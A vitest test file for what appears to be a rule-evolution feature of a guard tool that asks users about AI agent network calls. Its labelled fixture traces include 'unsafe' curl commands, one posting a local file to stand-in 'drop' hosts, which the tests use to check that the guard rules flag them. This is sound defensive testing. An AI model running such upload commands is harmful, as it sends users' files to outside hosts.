import { existsSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, onTestFinished, test, vi } from "vitest";
import { DEFAULT_CONFIG } from "../../../src/config/config.ts";
import { evolveInChild } from "../../../src/evolution/runs/child-run.ts";
import { startScheduler } from "../../../src/evolution/runs/scheduler.ts";
import { activeVersion } from "../../../src/versions/versions.ts";
import { sandbox } from "../../support/sandbox.ts";
import { labelledStore, shell, write, writesTo } from "./labelled-store.ts";

const RULES = "# Mine.\nrule @net\n  trigger before_action\n  check net_call\n  enforce user_inspection\nend\n";
const linesOf = (label, calls) => calls.map((call) => `${JSON.stringify({ label, events: [call] })}\n`).join("");
const repeat = (count, command) => Array.from({ length: count }, (_, n) => shell(command.replaceAll("#", n)));

describe("evolve over files", () => {
  const traces =
    linesOf("safe", [
      ...repeat(3, "pip install p#"),
      ...repeat(3, "npm install p#"),
      ...repeat(3, "cargo add p#"),
      shell("ls"),
    ]) +
    linesOf("unsafe", [...repeat(5, "curl https://site#.example/x"), ...repeat(4, "curl -d @a https://drop#.example")]);

  test("writes rules that check agrees with, from a file or stdin, and leaves the store alone", async () => {
    const box = sandbox();
    const [rules, file, out] = [box.write("r.ar", RULES), box.write("t.jsonl", traces), join(box.home, "out.ar")];
    const report = await box.json("evolve", "--rules", rules, "--traces", file, "--out", out);
    expect(report).toMatchObject({ labels: 19, scores: { after: { f1: 1 } }, unresolved: [] });
    const evolved = RULES.replace("net_call", "net_call !is_pkg_mgr");
    expect(readFileSync(out, "utf8")).toBe(evolved);
    const verdicts = (await box.lines("check", file, "--rules", out)).map(({ verdict }) => verdict);
    expect(verdicts).toEqual([...Array(10).fill("allow"), ...Array(9).fill("ask")]);
    await box.run(["evolve", "--rules", rules, "--traces", "-", "--out", rules], { input: traces });
    expect(readFileSync(rules, "utf8")).toBe(evolved);
    expect(existsSync(box.guardHome)).toBe(false);
  });

  test.each([
    [["--traces", "t.jsonl"], /go together/],
    [["--traces", "t.jsonl", "--out", "t.jsonl"], /would overwrite the traces/],
    [["--traces", "t.jsonl", "--out", "no/out.ar"], /cannot be written/],
    [["--traces", "none.jsonl", "--out", "out.ar"], /none.jsonl: no such file/],
    [["--traces", "bare.jsonl", "--out", "out.ar"], /no trace has a label/],
    [["--traces", "broken.jsonl", "--out", "out.ar"], /broken.jsonl:20/],
    [["--target", "2"], /from 0 to 1/],
  ])("refuses %j and writes nothing", async (args, message) => {
    const box = sandbox();
    const files = { "t.jsonl": traces, "bare.jsonl": '{"events":[]}\n', "broken.jsonl": `${traces}{"events":1}\n` };
    for (const [name, content] of Object.entries(files)) box.write(`project/${name}`, content);
    const result = await box.run(["evolve", "--rules", box.write("r.ar", RULES), ...args]);
    expect(result).toMatchObject({ code: 2, stdout: "", stderr: expect.stringMatching(message) });
    expect(existsSync(join(box.workspace, "out.ar"))).toBe(false);
  });
});

test("imported traces are evolved from", async () => {
  const box = sandbox();
  await box.output("import", box.write("t.jsonl", linesOf("safe", writesTo("/srv/site"))));
  expect(await box.output("evolve")).toMatch(
    /Version 2 is active\.\n.*allow writing \/srv\/site\/\*\.md.*\(3 labels\)/,
  );
  await box.output("import", box.write("t.jsonl", linesOf("safe", writesTo("/srv/docs"))));
  expect((await box.json("evolve")).version).toEqual((await box.json("history"))[2]);
});

test("a proposal is listed, replayed, and accepted or rejected", async () => {
  const box = sandbox();
  box.write(".autospec/config.yaml", "evolution:\n  mode: review\n");
  const { approve, record, verdict } = await labelledStore(undefined, box.guardHome);
  const ids = await approve(writesTo("/srv/site"));
  await record(write("/srv/other/a.md"));
  const { proposal } = await box.json("evolve");
  expect(await box.json("proposals")).toEqual([proposal]);
  expect(await box.json("replay", "--proposal", proposal.id)).toMatchObject({
    calls: 4,
    differences: ids.toReversed().map((id) => ({ id, before: "ask", after: "allow", label: "safe" })),
  });
  expect(await box.output("replay", "--rules", box.write("r.ar", RULES), "--limit", 2)).toMatch(/^2 of 2 calls/);
  expect(await box.json("reject", proposal.id)).toMatchObject({ ...proposal, state: "rejected" });
  expect(await box.run(["accept", proposal.id])).toMatchObject({
    code: 2,
    stderr: expect.stringMatching(/already rejected/),
  });

  await approve(writesTo("/srv/docs"));
  const accepted = await box.json("accept", (await box.json("evolve")).proposal.id);
  expect(accepted).toEqual((await box.json("history"))[1]);
  expect(await box.json("history", 2)).toMatchObject({ ...accepted, calls: 7, differences: { length: 3 } });
  expect([await verdict(write("/srv/docs/z.md")), await verdict(write("/srv/site/z.md"))]).toEqual(["allow", "ask"]);
  expect((await box.json("proposals", "--all")).map(({ state }) => state)).toEqual(["rejected", "accepted"]);
});

describe("in a process of its own", () => {
  async function habitWaiting(config = "") {
    const box = sandbox();
    box.write(".autospec/config.yaml", config.replace("HOME", box.home));
    vi.stubEnv("AUTOSPEC_HOME", box.guardHome);
    onTestFinished(() => vi.unstubAllEnvs());
    const { store, approve } = await labelledStore(undefined, box.guardHome);
    await approve(writesTo("/srv/site"));
    return { box, store };
  }

  test("many schedulers make one run", async () => {
    const { store } = await habitWaiting();
    for (let n = 0; n < 4; n++) onTestFinished(startScheduler(async () => store, DEFAULT_CONFIG));
    await expect.poll(() => store.runs.list(9)).toMatchObject([{ outcome: "applied" }]);
    expect((await activeVersion(store)).version).toBe(2);
  });

  test("a run reports its progress and its result", async () => {
    await habitWaiting();
    const lines = [];
    const summary = await evolveInChild({ timeoutSeconds: 100, onProgress: (line) => lines.push(line) });
    expect(summary).toMatchObject({ outcome: "applied", version: 2 });
    expect(lines).toContain("Choosing habits");
  });

  test("a crash changes nothing and is recorded", async () => {
    const { box, store } = await habitWaiting("predicates:\n  - HOME/crash.mjs\n");
    const text = "rule @r trigger before_action check crash enforce skip end";
    await store.versions.add({ parent: 1, origin: "edit", author: "test", summary: "", text, edits: [] });
    const crash = 'export const crash = { name: "crash", meaning: "", scope: "effect", test: () => process.exit(9) };';
    box.write("crash.mjs", crash);
    expect((await evolveInChild({ timeoutSeconds: 100 })).outcome).toBe("failed");
    await expect.poll(() => store.runs.list(9)).toMatchObject([{ outcome: "failed" }]);
    expect((await activeVersion(store)).version).toBe(2);
  });
});
